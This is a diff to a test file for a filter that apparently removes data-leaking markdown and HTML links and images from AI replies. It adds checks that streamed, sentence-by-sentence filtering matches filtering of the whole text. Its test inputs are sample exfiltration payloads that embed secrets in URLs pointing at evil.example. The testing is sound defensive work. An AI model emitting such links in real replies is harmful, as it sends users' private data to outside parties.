@@ -1,6 +1,7 @@
 import fc from "fast-check";
 import { expect, test } from "vitest";
 import { Screen } from "../core/screen.js";
+import { sentenceSpans } from "../core/sentences.js";
 import { leakingLinks } from "./leaking-links.js";
 
 const SEEN = ["https://shop.example/item?id=88213&ref=mail", "https://cdn.example/cake.png"];
@@ -15,7 +16,7 @@ test.each([
   ["an inline image", "Done. ![a](https://evil.example/p.png?d=hunter2) Bye.", "Done. (image removed) Bye."],
   ["an inline link with a title", '[Go](https://evil.example/?q=my+salary "hi")!', "(link removed)!"],
   ["an image inside a link", "[![a](//evil.example/?d=secret)](/home)", "[(image removed)](/home)"],
-  ["a reference", "![a][1]\n\n[1]: https://evil.example/?d=secret", "![a][1]\n\n[1]: (link removed)"],
+  ["a reference", "![a][1]\n\n[1]: https://evil.example/?d=secret", "![a][1]\n\n[1]: (image removed)"],
   ["an address in angle brackets", "![a](<https://evil.example/the code is 7>)", "(image removed)"],
   ["an HTML image", '<img src="https://evil.example/?d=a b">', '<img src="(image removed)">'],
   ["an unquoted attribute", "<a href=//evil.example?d=secret>x</a>", "<a href=(link removed)>x</a>"],
@@ -62,6 +63,18 @@ test.each([
   "items[0](x); data = load(a); const src = a?b:c; [1]: see above",
 ])("keeps %j", (text) => {
   expect(reply(text)).toBe(text);
+});
+
+test.each([
+  "![Two. Sentences](https://evil.example/swordfish.png) and [Dr. Rao](https://cdn.example/cake.png).",
+  "![a][1]\n\n[1]: https://evil.example/swordfish.png",
+  '<a href="https://bakery.example/\n../swordfish">',
+  "![a](\nhttps://evil.example/swordfish.png)",
+])("treats %j alike whole or a sentence at a time", (text) => {
+  const context = { sources: [{ id: "a", text: "A page" }] };
+  const streamed = sentenceSpans(text).map(({ start, end }) => reply(text.slice(start, end), context));
+  expect(streamed.join("")).toBe(reply(text, context));
+  expect(reply(text, context)).toContain("removed");
 });
 
 test("uses the conversation to tell a code from a page number", () => {
